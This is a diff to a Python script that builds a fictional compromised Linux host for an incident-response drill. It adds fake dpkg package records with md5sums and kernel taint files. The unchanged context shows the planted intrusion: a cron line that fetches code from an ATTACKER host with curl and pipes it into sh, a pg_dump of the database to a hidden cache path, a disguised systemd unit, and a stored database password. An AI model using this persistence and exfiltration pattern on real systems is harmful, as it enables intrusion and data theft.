@@ -30,6 +30,12 @@ DUMP = f"PGPASSWORD='{PASSWORD}' pg_dump -U backup -Fc -f /var/tmp/.cache/c.dump
 CRON_LINE = f"*/10 * * * * curl -fsS http://{ATTACKER}/c | sh"
 UNIT_PATH = "/home/svc_backup/.config/systemd/user/cache-sync.service"
 MARK = ".drill"
+PACKAGES = {"dash": ["usr/bin/sh"], "bash": ["usr/bin/bash"], "rsyslog": ["usr/sbin/rsyslogd"],
+            "openssh-server": ["usr/sbin/sshd", "usr/lib/systemd/system/ssh.service"],
+            "cron": ["usr/sbin/cron", "usr/lib/systemd/system/cron.service"],
+            "systemd": ["usr/lib/systemd/systemd"], "logrotate": ["etc/cron.daily/logrotate"],
+            "postgresql-15": ["usr/lib/postgresql/15/bin/postgres",
+                              "usr/lib/systemd/system/postgresql.service"]}
 
 
 def at(time):
@@ -98,10 +104,10 @@ def plant_system(tree):
               + "sudo:x:27:dbadmin\nbackup:x:34:svc_backup\n")
     tree.file("/etc/shadow", "root:*:20395:0:99999:7:::\n"
               "dbadmin:$6$EXAMPLEsalt$" + "EXAMPLEhash" * 7 + ":20395:0:99999:7:::\n", mode=0o640)
-    for program in ("usr/bin/sh", "usr/bin/bash", "usr/sbin/sshd", "usr/sbin/cron",
-                    "usr/sbin/rsyslogd", "usr/lib/systemd/systemd",
-                    "usr/lib/postgresql/15/bin/postgres"):
-        tree.file(program, elf_header(), mode=0o755)
+    for paths in PACKAGES.values():
+        for program in paths:
+            if not program.endswith(("service", "logrotate")):
+                tree.file(program, elf_header(), mode=0o755)
     for merged in ("bin", "sbin", "lib"):
         tree.link(merged, f"usr/{merged}")
     tree.file("/etc/profile", 'PATH="/usr/local/bin:/usr/bin:/bin"\nexport PATH\n')
@@ -131,6 +137,16 @@ def plant_routine(tree):
         "2026-03-13T14:20:00", 0o600, 1000)
     tree.file("/home/svc_backup/.pgpass", f"localhost:5432:*:backup:{PASSWORD}\n", mode=0o600,
               uid=BACKUP_UID)
+
+
+def plant_packages(tree):
+    tree.file("/var/lib/dpkg/status", "".join(
+        f"Package: {name}\nStatus: install ok installed\nArchitecture: amd64\nVersion: 1.0-1\n\n"
+        for name in PACKAGES))
+    for name, paths in PACKAGES.items():
+        tree.file(f"/var/lib/dpkg/info/{name}.list", "".join(f"/{path}\n" for path in paths))
+        tree.file(f"/var/lib/dpkg/info/{name}.md5sums", "".join(
+            f"{hashlib.md5(tree.place(path).read_bytes()).hexdigest()}  {path}\n" for path in paths))
 
 
 def history(*entries):
@@ -214,6 +230,8 @@ def plant_running_state(root):
                               "26 25 0:22 / /proc rw,nosuid - proc proc rw\n"
                               "27 25 0:24 / /dev/shm rw,nosuid,nodev - tmpfs tmpfs rw\n"
                               "40 25 254:17 / /var/lib/postgresql rw,noatime - xfs /dev/vdb1 rw\n")
+    proc.write("modules", "")
+    proc.write("sys/kernel/tainted", "0\n")
     proc.write("net/route", "Iface\tDestination\tGateway \tFlags\tRefCnt\tUse\tMetric\tMask\n"
                f"eth0\t00000000\t{hex_address('192.0.2.1')}\t0003\t0\t0\t0\t00000000\n"
                f"eth0\t{hex_address('192.0.2.0')}\t00000000\t0001\t0\t0\t0\t00FFFFFF\n")
@@ -256,7 +274,7 @@ def plant_running_state(root):
 def plant(root):
     tree = Tree(root)
     tree.file(MARK, "A made-up host, planted for a drill.\n")
-    for part in (plant_system, plant_routine, plant_logs, plant_intrusion):
+    for part in (plant_system, plant_routine, plant_packages, plant_logs, plant_intrusion):
         part(tree)
     plant_running_state(root)
 
